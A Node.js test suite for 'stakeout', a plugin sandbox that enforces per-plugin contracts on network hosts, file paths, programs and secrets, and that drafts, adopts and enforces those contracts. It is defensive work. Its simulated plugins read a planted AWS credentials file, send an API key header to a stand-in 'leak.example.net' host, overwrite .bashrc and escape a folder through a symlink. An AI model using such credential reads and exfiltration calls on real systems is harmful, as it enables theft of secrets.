import assert from 'node:assert/strict'
import { appendFileSync, existsSync, readFileSync, writeFileSync } from 'node:fs'
import { join } from 'node:path'
import { test } from 'node:test'
import { parse } from 'yaml'
import { Dsh, toolSource } from '../support/dsh.ts'
import { network } from '../support/network.ts'
import { brief, Program } from '../support/program.ts'
import { madeUp, RELAY, STRANGER } from '../support/scratch.ts'
import { certificate, sink } from '../support/servers.ts'

const VISIT = "const visit = host => failureOf(() => fetch('https://' + host + ':' + env.HTTPS));"
const BOTH = `${VISIT} return [await visit('${RELAY}'), await visit('${STRANGER}')]`
const BLOCKED = 'STAKEOUT_BLOCKED'

async function setUp(contract?) {
  const servers = await network()
  const program = new Program(servers.env)
  const path = join(program.state, 'contracts', 'p.yaml')
  if (contract) program.write({ [path]: `version: 1\nplugin: p\n${contract}\n` })
  const command = async (...args) => {
    const { code, stdout, stderr } = await program.stakeout(['contract', ...args])
    assert.equal(code, 0, stderr)
    return stdout
  }
  return { program, servers, path, command }
}

test("a plugin's own declaration warns, and the operator's contract overrides it", async () => {
  const { program, command } = await setUp()
  const manifest = { stakeout: { hosts: ['*.example.org'], capabilities: [] } }
  assert.deepEqual((await program.run(`cp.execFileSync('true'); ${BOTH}`, { manifest })).value, ['ok', 'ok'])
  assert.deepEqual(
    (await program.findings()).map(({ rule, target, enforced }) => [rule, target, enforced]),
    [
      ['undeclared-capability', 'true', false],
      ['undeclared-destination', STRANGER, false],
    ],
  )
  for (const { evidence } of await program.findings()) await command(...evidence.allow.split(' ').slice(2))
  assert.deepEqual(parse(await command('show', 'p')), {
    enforce: false,
    capabilities: ['subprocess'],
    hosts: ['*.example.org', STRANGER],
  })
  await command('clear', 'p')
  await program.run(`cp.execFileSync('true'); ${BOTH}`, { manifest })
  assert.deepEqual([await program.findings(), (await program.findings('--all')).length], [[], 2])
})

test('a manifest cannot grant a secret, nor widen a contract once it is enforced', async () => {
  const { program, command } = await setUp()
  const leak = `return failureOf(() => fetch('https://${STRANGER}:' + env.HTTPS, { headers: { key: env.DEEPSEEK_API_KEY } }))`
  assert.equal(
    (
      await program.run(leak, {
        manifest: { stakeout: { hosts: [STRANGER], secrets: { DEEPSEEK_API_KEY: [STRANGER] } } },
      })
    ).value,
    BLOCKED,
  )
  await command('enforce', 'p')
  assert.deepEqual((await program.run(BOTH, { manifest: { stakeout: { hosts: ['*'] } } })).value, [BLOCKED, 'ok'])
})

test('a draft holds what the plugin did, less its red lines, and has no effect until adopted and enforced', async () => {
  const { program, command, path } = await setUp()
  program.write({ 'home/.aws/credentials': `aws_secret_access_key=${madeUp()}`, 'work/data/keep': '' })
  await program.run(`${VISIT}
    await visit('${RELAY}'); cp.execSync('true --fine'); for (const name of 'abc') fs.writeFileSync('data/' + name, '')
    await failureOf(() => fetch('https://leak.example.net:' + env.HTTPS, { headers: { key: env.DEEPSEEK_API_KEY } }))
    fs.readFileSync(env.HOME + '/.aws/credentials'); await visit('${STRANGER}'); cp.spawnSync('false'); fs.writeFileSync(env.HOME + '/.bashrc', '')`)
  assert.deepEqual(parse(await command('draft', 'p')), {
    ...{ version: 1, plugin: 'p', capabilities: ['network', 'subprocess', 'fs-write'] },
    ...{ hosts: [RELAY], paths: { read: [], write: [join(program.work, 'data')] }, programs: ['true'] },
  })
  await command('clear', 'p')
  await program.run(BOTH)
  assert.deepEqual([existsSync(path), await program.findings()], [false, []])
  await command('adopt', 'p')
  assert.deepEqual(
    [(await program.run(BOTH)).value, brief(await program.findings())],
    [['ok', 'ok'], ['undeclared-destination warn']],
  )
  await command('enforce', 'p')
  assert.deepEqual((await program.run(BOTH)).value, ['ok', BLOCKED])
  await command('enforce', 'p', '--off')
  assert.deepEqual((await program.run(BOTH)).value, ['ok', 'ok'])
})

test('an enforced draft allows the temporary names of the next run', async () => {
  const { program, command } = await setUp()
  program.write({ 'work/data/keep': '' })
  const work = `return failureOf(() => {
    const dir = fs.mkdtempSync(env.TMPDIR + '/job-'), next = 'data/' + Math.random()
    fs.writeFileSync(dir + '/a', ''); fs.readFileSync(dir + '/a'); fs.writeFileSync(next, ''); fs.renameSync(next, 'data/state') })`
  await program.run(work)
  for (const step of ['draft', 'adopt', 'enforce']) await command(step, 'p')
  assert.deepEqual(
    [(await program.run(work)).value, (await program.run("return failureOf(() => fs.writeFileSync('x', ''))")).value],
    ['ok', BLOCKED],
  )
})

test('an enforced contract blocks before the I/O, and each API fails in its own way', async () => {
  const { program, servers } = await setUp('enforce: true\ncapabilities: []')
  const emitted = make => `once(${make}, 'never')`
  const attempts = [
    "fs.writeFileSync('made', '')",
    "fsp.mkdir('made')",
    "calledBack(done => fs.writeFile('made', '', done))",
    emitted("fs.createWriteStream('made')"),
    "fsp.glob('*').next()",
    "fs.openAsBlob('main.mjs')",
    "new (require('node:sqlite').DatabaseSync)('made')",
    emitted("net.connect(env.TCP, '127.0.0.1').end('x')"),
    emitted("tls.connect(env.TLS, '127.0.0.1')"),
    "answered(http.get('http://127.0.0.1:' + env.HTTP))",
    "fetch('https://127.0.0.1:' + env.HTTPS)",
    emitted("http2.connect('https://127.0.0.1:' + env.H2)"),
    "dns.promises.lookup('a.example.net')",
    "calledBack(done => dgram.createSocket('udp4').send('x', Number(env.UDP), '127.0.0.1', done))",
    emitted("net.createServer().listen(0, '127.0.0.1')"),
    emitted("cp.spawn('touch', ['made'])"),
    "promisify(cp.exec)('touch made')",
    "cp.execSync('touch made')",
    "{ throw cp.spawnSync('touch', ['made']).error }",
    "vm.runInThisContext('1')",
    "new Worker('1', { eval: true })",
    "process.dlopen({}, 'made.node')",
  ]
  const { value, stderr } = await program.run(
    `assert.ok(fs.existsSync('main.mjs') && fs.readFileSync(import.meta.filename) && require('graceful-fs'))
    return [${attempts.map(attempt => `await failureOf(() => ${attempt})`)}]`,
    { env: { TEST_LOOKUPS: '1' } },
  )
  assert.deepEqual(
    attempts.filter((_, at) => value[at] !== BLOCKED),
    [],
  )
  assert.deepEqual(
    [existsSync(join(program.work, 'made')), servers.received(), /lookup/.test(stderr)],
    [false, '[][]', false],
  )
})

test('an allowed folder cannot be left through a link, and an atomic write needs no right to read', async () => {
  const { program } = await setUp('enforce: true\npaths: {read: [], write: [$WORKSPACE/out/deep]}')
  const { value } = await program.run(`
    fs.mkdirSync('out/deep', { recursive: true }); fs.writeFileSync('out/deep/a.tmp', ''); fs.renameSync('out/deep/a.tmp', 'out/deep/a')
    fs.symlinkSync(env.HOME, 'out/deep/door')
    return Promise.all(['out/deep/door/x', 'out/deep/../x', 'out/deeper'].map(path => failureOf(() => fs.writeFileSync(path, ''))))`)
  assert.deepEqual(value, [BLOCKED, BLOCKED, BLOCKED])
})

test('a broken contract names its file and key, is never overwritten, and loosens nothing', async () => {
  const { program, path } = await setUp(`enforce: true\nhosts: [${RELAY}]`)
  await program.run(BOTH)
  const broken = `version: 1\nplugin: p\nenforce: false\nhostz: ['*']\n`
  writeFileSync(path, broken)
  const { value, stderr } = await program.run(BOTH)
  assert.deepEqual(value, ['ok', BLOCKED])
  assert.ok(stderr.includes(`${path}: hostz: unknown key`))
  for (const args of [
    ['show', 'p'],
    ['allow', 'p', '--host', STRANGER],
  ]) {
    const { code, stderr } = await program.stakeout(['contract', ...args])
    assert.deepEqual([code, stderr, readFileSync(path, 'utf8')], [2, `stakeout: ${path}: hostz: unknown key\n`, broken])
  }
})

test('a contract that was never good, but says enforce, allows nothing', async () => {
  const { program } = await setUp(`enforce: true\nhosts: [${RELAY}`)
  assert.deepEqual((await program.run(BOTH)).value, [BLOCKED, BLOCKED])
})

test("an edit keeps the operator's comments, reads a file as Windows saves it, and never narrows", async () => {
  const { program, command, path } = await setUp()
  program.write({
    [path]: '\ufeff# Reviewed in May.\r\nversion: 1\r\nplugin: p\r\nprograms:\r\n  - git # for blame\r\n',
  })
  await command('allow', 'p', '--program', 'rg')
  await command('allow', 'p', '--secret', 'A_KEY', '--host', 'https://Relay.Example.org/v1')
  const text = readFileSync(path, 'utf8')
  assert.match(text, /# Reviewed in May\.[^]*git # for blame/)
  assert.deepEqual(parse(text), { version: 1, plugin: 'p', programs: ['git', 'rg'], secrets: { A_KEY: [RELAY] } })
  assert.match(
    (await program.stakeout(['contract', 'allow', 'p', '--rule', 'tamper', '--target', 'x'])).stderr,
    /tamper cannot be accepted/,
  )
})

test('contract and mode changes reach a running DSH', async () => {
  const server = await sink({ tls: true })
  const dsh = await new Dsh({ ...certificate().env, TO: server.url(STRANGER) }).init()
  const code = 'return fetch(process.env.TO).then(response => response.text(), error => error.cause.code)'
  await dsh.add(
    dsh.bundle(
      'caller',
      `export const inject = ['tools']\nexport const apply = ctx => void ctx.tools.register(${toolSource('call', code)})`,
      { stakeout: { hosts: [] } },
    ),
  )
  const after = change => async () => (
    await change(),
    await new Promise(done => setTimeout(done, 100)),
    { name: 'call' }
  )
  const { results } = await dsh.session([
    { name: 'call' },
    after(() => dsh.stakeout(['contract', 'enforce', 'caller'])),
    after(() => dsh.patch([{ id: 'stakeout', config: { runtime: { mode: 'observe' } } }])),
    after(() => dsh.patch([])),
    after(() => dsh.stakeout(['contract', 'allow', 'caller', '--host', STRANGER])),
    after(() => appendFileSync(join(dsh.state, 'contracts/caller.yaml'), 'oops: 1\n')),
  ])
  assert.deepEqual(results, ['ok', BLOCKED, 'ok', BLOCKED, 'ok', 'ok'])
})
